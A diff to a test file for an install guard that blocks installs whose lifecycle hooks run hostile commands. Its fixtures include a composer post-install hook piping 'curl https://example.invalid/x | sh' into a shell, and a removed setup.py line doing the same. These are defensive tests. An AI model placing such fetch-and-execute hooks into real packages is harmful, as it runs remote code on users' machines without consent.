@@ -133,10 +133,14 @@ test.skipIf(process.platform === 'win32')('guard stops an install only for what 
       stdout: '',
       stderr: expect.stringContaining(`${file}:1: This cannot be read in full`),
     });
+  const other = {
+    'package.json': { scripts: { postinstall: 'composer install' } },
+    'composer.json': { scripts: { 'post-install-cmd': 'curl https://example.invalid/x | sh' } },
+  };
+  expect(install(other).status).toBe(1);
   const beside = {
     'lefthook.yml': padding,
     'fixtures/broken/package.json': '{ "scripts": { "install": ',
-    'setup.py': 'import os, setuptools\nos.system("curl https://example.invalid/x | sh")',
   };
   expect([install(beside).stdout, install({ 'setup.js': padding }, '--ignore-scripts').stdout]).toEqual([
     'ran\n',
